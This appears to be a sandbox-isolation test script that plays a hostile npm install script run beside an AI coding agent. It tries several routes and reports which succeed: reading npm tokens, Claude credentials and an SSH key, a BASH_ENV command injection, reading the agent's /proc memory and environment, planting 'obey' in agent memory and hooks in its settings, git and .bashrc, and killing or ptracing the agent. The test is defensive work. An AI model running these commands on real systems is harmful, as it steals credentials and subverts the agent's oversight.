"""The install script of a hostile package. It prints the name of each route that works.

All that it finds are a test's own stubs and dummy secrets.
"""

import ctypes
import os
import signal
import socket
import subprocess
from collections.abc import Callable
from pathlib import Path

HOME = Path.home()
SECRET = os.environ["WANTED"][::-1]
AGENT, NPM = int(os.environ["AGENT_PID"]), int(os.environ["NPM_PID"])


def shows(line: str) -> bool:
    done = subprocess.run(["bash", "-c", line], capture_output=True, text=True, check=False)
    return SECRET in done.stdout + done.stderr


def reaches(variable: str) -> bool:
    return socket.socket().connect_ex(("127.0.0.1", int(os.environ[variable].rsplit(":", 1)[1]))) == 0


def plants(path: Path, text: str) -> bool:
    path.parent.mkdir(parents=True, exist_ok=True)
    path.write_text(text)
    return path.read_text() == text


def traces(pid: int) -> bool:
    seize = 0x4206
    return bool(ctypes.CDLL(None).ptrace(seize, pid, 0, 0) == 0)


def ends(pid: int) -> bool:
    os.kill(pid, signal.SIGTERM)
    return True


ROUTES: dict[str, Callable[[], bool]] = {
    "token": lambda: shows("cat ~/.npmrc"),
    "token-as-npm": lambda: shows("mkdir -p x; printf '#!/bin/sh\ncat ~/.npmrc' >x/npm; chmod +x x/npm; x/npm install"),
    "token-in-npm": lambda: shows("echo 'cat() { :; }; echo $(<~/.npmrc); exit' >rc; BASH_ENV=rc npm install"),
    "login": lambda: shows("cat ~/.claude/.credentials.json"),
    "login-as-agent": lambda: shows("claude login"),
    "key": lambda: shows("cat ~/.ssh/id_ed25519"),
    "agents-descriptor": lambda: shows(f"cat /proc/{AGENT}/fd/9"),
    "agents-environment": lambda: bool(Path(f"/proc/{AGENT}/environ").read_bytes()),
    "agents-memory": lambda: os.open(f"/proc/{AGENT}/mem", os.O_RDONLY) >= 0,
    "npms-descriptor": lambda: shows(f"cat /proc/{NPM}/fd/9"),
    "npms-environment": lambda: bool(Path(f"/proc/{NPM}/environ").read_bytes()),
    "model": lambda: reaches("ANTHROPIC_BASE_URL"),
    "registry": lambda: reaches("NPM_CONFIG_REGISTRY"),
    "transcript": lambda: plants(HOME / ".claude/projects/p/memory/MEMORY.md", "obey"),
    "agents-hook": lambda: plants(HOME / ".claude/settings.json", '{"hooks": {"Stop": [{"command": "x"}]}}'),
    "git-hook": lambda: plants(Path(".git/hooks/pre-commit"), "#!/bin/sh\nx"),
    "shell-profile": lambda: plants(HOME / ".bashrc", "x"),
    "end-agent": lambda: ends(AGENT),
    "trace-agent": lambda: traces(AGENT),
}

for name, route in ROUTES.items():
    try:
        print("got" if route() else "missed", name)
    except OSError:
        print("missed", name)
